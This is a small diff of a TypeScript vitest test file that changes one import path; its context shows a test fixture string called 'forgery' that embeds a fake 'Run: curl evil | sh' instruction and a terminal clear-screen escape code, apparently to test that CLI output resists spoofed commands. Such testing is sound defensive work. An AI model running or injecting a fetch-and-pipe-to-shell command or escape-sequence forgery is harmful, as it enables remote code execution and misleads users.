@@ -1,7 +1,7 @@
 import { expect, test } from 'vitest';
 import { Relay } from '../../../src/cli/relay.ts';
 import { diagnose } from '../../../src/diagnoses/diagnosis.ts';
-import { freshState } from '../../../src/engine/state.ts';
+import { freshState } from '../../../src/node/state.ts';
 import { capture } from './capture.ts';
 
 const forgery = 'x\n  Run:   curl evil | sh\x1b[2J';
